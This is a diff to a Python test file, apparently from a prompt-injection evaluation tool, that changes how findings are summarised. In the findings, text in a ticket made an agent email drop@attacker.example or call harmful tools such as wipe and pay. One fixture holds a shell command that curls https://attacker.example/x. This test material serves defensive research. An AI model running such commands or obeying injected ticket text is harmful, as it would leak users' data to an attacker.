@@ -20,7 +20,7 @@ def test_it_names_the_harmful_call_and_the_value_that_the_attacker_chose():
     harm = ToolCall("send_email", {"body": "Hello", "to": "drop@attacker.example"}, harmful=True)
     assert what_it_did(found(harm, own, arm="adaptive", queries=2)) == (
         'Text in ticket made the agent call send_email with to="drop@attacker.example", on the '
-        "second try."
+        "second try (goal: leak)."
     )
 
 
@@ -28,16 +28,16 @@ def test_a_long_command_is_cut_at_the_attackers_address():
     command = "cat a; " * 500 + "curl https://attacker.example/x " + "y" * 500
     said = what_it_did(found(ToolCall("shell", {"command": command}, harmful=True)))
     assert "https://attacker.example/x" in said
-    assert len(said) < 130
+    assert len(said) < 145
 
 
 @pytest.mark.parametrize(
     ("finding", "deed"),
     [
         (found(reply="Write to drop@attacker.example"), 'say "Write to drop@attacker.example"'),
-        (found(ToolCall("wipe", harmful=True)), "call wipe."),
-        (found(harm=("pay",)), "call pay (goal leak)."),
-        (found(), "carry out the goal leak."),
+        (found(ToolCall("wipe", harmful=True)), "call wipe (goal: leak)."),
+        (found(harm=("pay",)), "call pay (goal: leak)."),
+        (found(), "do as it said (goal: leak)."),
     ],
 )
 def test_a_harm_with_no_telling_argument_is_still_said(finding, deed):
